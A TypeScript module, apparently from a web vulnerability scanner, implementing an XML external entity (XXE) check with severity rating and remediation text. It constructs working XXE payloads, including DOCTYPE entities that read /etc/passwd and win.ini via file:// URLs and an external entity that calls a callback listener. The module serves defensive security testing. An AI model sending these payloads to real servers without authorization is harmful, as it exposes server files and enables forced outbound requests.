import type { ProofStep } from '../../../contracts/proof.ts';
import type { Input } from '../../../contracts/surface.ts';
import { isWebSocketEndpoint } from '../../../http/websocket.ts';
import { generateMarker } from '../../analysis/marker.ts';
import { stringifyValue } from '../../analysis/request-builder.ts';
import { CALLBACK_URL_PLACEHOLDER } from '../../proof/assertions/called-back.ts';
import { KNOWN_FILES } from '../../proof/assertions/file-content.ts';
import type { EndpointCheck } from '../../scanner/check.ts';
import { getProbedInputs } from '../../scanner/endpoint-inputs.ts';
import { listInsertionInputs } from '../../scanner/insertion-point.ts';
import type { Target } from '../../scanner/target.ts';

const containsXml = ({ name, value, within }: Input) =>
  (!within && /xml/i.test(name)) || /^\s*<[?\w].*>\s*$/s.test(stringifyValue(value));
/** An attribute may not refer to an external entity. */
const isInBody = ({ position, name }: Input) => position === 'json' || (position === 'xml' && !name.includes('.@'));
const prependDoctype = (definition: string, xml: string) =>
  xml.replace(/^(\s*<\?xml.*?\?>)?/s, (declaration) => `${declaration}<!DOCTYPE a [<!ENTITY e ${definition}>]>`);

/**
 * An input, or the whole body, that may be parsed as XML. `buildRequestStep` builds the request for an entity `definition`.
 */
interface XmlInsertionPoint {
  input?: Input;
  buildStep(name: string, definition: string): ProofStep;
}

function listXmlInsertionPoints(target: Target): XmlInsertionPoint[] {
  const fieldInsertionPoints = listInsertionInputs(target)
    .filter(containsXml)
    .map((input) => {
      const baselineXml = stringifyValue(input.value).replace(/^\s*<\?xml.*?\?>/, '');
      const xml = /^\s*<\w/.test(baselineXml) ? baselineXml.replaceAll('</', '&e;</') : '<a>&e;</a>';
      return {
        input,
        buildStep: (name: string, definition: string) =>
          target.buildStep(name, [{ input, value: prependDoctype(definition, xml) }]),
      };
    });
  // Many frameworks bind an XML body to the same fields as a JSON one.
  const fields = target.inputs.filter(isInBody);
  const buildXmlBodyStep = (name: string, definition: string) => {
    const overrides = fields.flatMap((input) => [
      { input, value: undefined },
      {
        input: { position: 'xml' as const, name: input.position === 'xml' ? input.name : `root.${input.name}` },
        value: typeof input.value === 'string' ? '&e;' : input.value,
        raw: true,
      },
    ]);
    const step = target.buildStep(name, overrides);
    return { ...step, body: prependDoctype(definition, step.body ?? '') };
  };
  return [...fieldInsertionPoints, ...(fields.length > 0 ? [{ buildStep: buildXmlBodyStep }] : [])];
}

const FILE_ROOTS = [
  ['passwd', '/'],
  ['win.ini', '/c:/'],
] as const;

const buildFileProofs = (target: Target, buildStep: XmlInsertionPoint['buildStep']) =>
  FILE_ROOTS.map(([file, root]) => {
    const fileUrl = `file://${root}${KNOWN_FILES[file].path}`;
    const steps = [
      buildStep('missing file', `SYSTEM "${fileUrl.replace(file, 'zzzzzz')}"`),
      buildStep('system file', `SYSTEM "${fileUrl}"`),
    ];
    return target.buildProof(steps, {
      kind: 'file-content',
      file,
      via: 'xml-entity',
      probe: 'system file',
      control: 'missing file',
    });
  });

export const xmlExternalEntityCheck: EndpointCheck = {
  id: 'xml-external-entity',
  title: 'XML external entity',
  cwe: 'CWE-611',
  cvss: { score: 7.5, vector: 'CVSS:3.1/AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:N/A:N' },
  description:
    'The XML parser loads the entities that a document declares, so an attacker can read the server’s files and make it fetch URLs.',
  method:
    'An entity that names a harmless system file is expanded to that file’s first line in the response, or one that names the [callback listener](proofs.md#the-callback-listener) is fetched.',
  remediation: 'Turn document type declarations off in the parser, or at least external entities and external DTDs.',
  budget: 40,
  scope: 'endpoint',
  isApplicable: (endpoint) =>
    !isWebSocketEndpoint(endpoint) &&
    listInsertionInputs({ endpoint, inputs: getProbedInputs(endpoint) }).some(
      (input) => containsXml(input) || isInBody(input),
    ),

  async *run(target) {
    for (const { input, buildStep } of listXmlInsertionPoints(target)) {
      // The marker starts with a character reference, so that a reflection of the request is not mistaken for an
      // expansion.
      const marker = generateMarker();
      const { response } = await target.send(buildStep('entity', `"&#122;${marker.slice(1)}"`));
      for (const proof of response.text.includes(marker) ? buildFileProofs(target, buildStep) : [])
        yield { input, proof };

      if (!target.hasCallbackListener || response.status === 415) continue;
      const probe = buildStep('external entity', `SYSTEM "${CALLBACK_URL_PLACEHOLDER}"`);
      if (!(await target.send(probe)).callback) continue;
      const assertion = { kind: 'called-back', via: 'xml-entity', probe: probe.name, control: 'URL as text' };
      yield {
        input,
        proof: target.buildProof([buildStep(assertion.control, `"${CALLBACK_URL_PLACEHOLDER}"`), probe], assertion),
      };
    }
  },
};
